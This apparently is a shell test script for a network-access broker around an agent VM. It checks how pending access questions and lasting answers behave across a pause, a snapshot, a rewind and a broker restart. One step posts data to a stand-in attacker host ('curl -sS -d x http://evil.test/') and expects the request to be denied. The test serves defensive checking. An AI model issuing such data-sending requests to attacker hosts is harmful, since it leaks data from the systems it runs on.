# A question outlasts a pause and a snapshot. A rewind withdraws it, and keeps the lasting answers.
. "${0%/*}/../../ask.sh"
c=$(idle --name "$TAG" --memory 256m "$DEV")
address=$(engine exec "$c" getent ahostsv4 later.example.org | awk '{ print $1; exit }')
request paused 'curl -sS https://www.example.org/'
await question www.example.org:443
quiet engine pause "$c"
answer once www.example.org:443
quiet engine unpause "$c"
result paused

request saved 'curl -sS https://other.example.org/'
await question other.example.org:443
quiet agentvm snapshot "$TAG" before
answer always other.example.org:443
result saved

quiet arrivals
request lost 'curl -sS -d x http://evil.test/'
await question evil.test:80
quiet agentvm rewind --no-save "$TAG" before
echo "open after the rewind: $(questions | wc -l)"
decisions "$TAG" 'deny.*evil'
arrivals evil
inside "$c" <<<'curl -sS https://other.example.org/'

# A new broker knows the address that an earlier one gave the guest.
quiet agentvm suspend "$TAG"
quiet engine wait "$c"
quiet engine start "$c"
inside "$c" <<<'curl -sS https://other.example.org/'
request cached "curl -sS --resolve later.example.org:443:$address https://later.example.org/"
answer once later.example.org:443
result cached
